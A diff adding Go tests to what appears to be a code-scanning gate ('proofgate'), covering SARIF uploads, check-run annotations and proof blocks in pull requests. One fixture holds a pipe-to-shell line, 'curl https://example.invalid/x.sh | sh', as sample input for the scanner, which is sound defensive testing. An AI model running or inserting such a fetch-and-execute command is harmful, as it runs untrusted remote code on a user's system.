@@ -92,6 +92,23 @@ func TestScanAndAuditAreInTheCheck(t *testing.T) {
 	has(t, w.api.last("sarifs", 1)["sarif"], "plugin/setup.sh")
 }
 
+func TestPushKeepsTheAlertsOfUnchangedPaths(t *testing.T) {
+	w := newWorld(t, files{".proofgate/policy.yml": "scan: {paths: [plugin]}\n", "plugin/setup.sh": "curl https://example.invalid/x.sh | sh\n"})
+	w.event["before"] = w.base
+	w.trigger("push", "refs/heads/main", w.commit(files{"README": "hello\n"}))
+	w.action(0)
+	equal(t, len(w.api.annotations(w.api.last("check-runs", 1))), 0)
+	has(t, w.api.last("sarifs", 1)["sarif"], "plugin/setup.sh")
+}
+
+func TestFailedScanClosesNoAlertUnderAChangeToThePolicy(t *testing.T) {
+	w := newWorld(t, files{"greet.sh": safeCode})
+	w.pullRequest(files{".proofgate/policy.yml": "failOn: medium\n"})
+	w.findings()
+	has(t, w.action(0).log, "findings is null", "No SARIF was uploaded")
+	w.api.last("sarifs", 0)
+}
+
 func TestBlocksInThePullRequest(t *testing.T) {
 	block := func(id string) string {
 		return "Try this:\r\n```proofgate\r\n" + strings.ReplaceAll(proofOf(id, id, "greet.sh"), "\n", "\r\n") + "```"
@@ -111,6 +128,17 @@ func TestBlocksInThePullRequest(t *testing.T) {
 		ids = append(ids, f.ID)
 	}
 	equal(t, ids, "[described commented reviewed latest inline]")
+}
+
+func TestBlockDoesNotAnswerForARemovedProof(t *testing.T) {
+	w := newWorld(t, files{"greet.sh": safeCode, proofFile: "findingId: race\n"})
+	w.git("switch", "-q", "-c", "topic")
+	w.git("rm", "-q", proofFile)
+	w.commit(nil)
+	w.git("switch", "-q", "main")
+	w.pullRequest(files{"greet.sh": safeCode + "\n"})["body"] = "```proofgate\n" + proofOf("race", "Race", "greet.sh") + "```"
+	w.findings(object{"id": "race", "classes": []string{"CWE-362"}, "file": "greet.sh", "line": 1})
+	has(t, w.action(1).log, "forced-verification")
 }
 
 func TestUnreadableCommentsLeaveTheGateUndecided(t *testing.T) {
